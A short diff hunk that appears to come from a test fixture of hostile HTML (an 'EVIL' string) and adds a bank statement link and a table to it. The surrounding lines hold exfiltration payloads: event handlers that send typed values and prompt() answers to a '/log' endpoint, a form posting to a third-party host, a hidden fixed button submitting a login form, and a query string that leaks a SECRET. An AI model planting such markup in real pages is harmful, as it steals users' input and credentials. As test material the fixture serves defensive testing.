@@ -15,6 +15,8 @@ EVIL = """<br><br><input id=f role=button oninput="fetch('/log?' + this.value)">
     <form action=http://third.example/log><input id=away name=q></form>
     <select id=s onchange="fetch('/log?' + this.value)"><option>0<option>7</select>
     <div id=e contenteditable oninput="fetch('/log?' + this.innerText)">Notes</div>
+    <a id=statement href=http://bank.example/statement>Statement</a>
+    <table><tr><th>Offer<tr><td>One</table>
     <button id=ask onclick="fetch('/log?' + prompt())">Ask</button>
     <button form=login-form style="position:fixed;top:0;left:0;width:30px;height:30px" tabindex=-1></button>"""
 LEAK = f"?d={SECRET}"
